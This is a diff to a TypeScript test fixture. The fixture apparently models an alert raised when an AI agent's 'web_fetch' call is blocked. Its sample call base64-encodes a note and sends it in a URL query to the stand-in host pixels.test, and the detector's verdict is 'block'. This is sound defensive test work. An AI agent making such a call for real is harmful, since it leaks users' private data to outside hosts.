@@ -63,7 +63,15 @@ export function heldCall(url: string, changes: Partial<PendingItem> = {}): Pendi
 
 export function toolAlert(changes: Partial<ToolAlert> = {}): ToolAlert {
   const args = JSON.stringify({ url: `https://pixels.test/?d=${btoa(`v=2; ${NOTE}`)}` }, null, 2);
-  const sent = { id: 'alert', site: SITE, tabId: 1, tool: 'web_fetch', args, at: Date.now() };
+  const sent = {
+    id: 'alert',
+    site: SITE,
+    tabId: 1,
+    tool: 'web_fetch',
+    host: 'pixels.test',
+    args,
+    at: Date.now(),
+  };
   return { ...sent, verdict: 'block', ...noteEvidence, canStop: true, ...changes };
 }
 
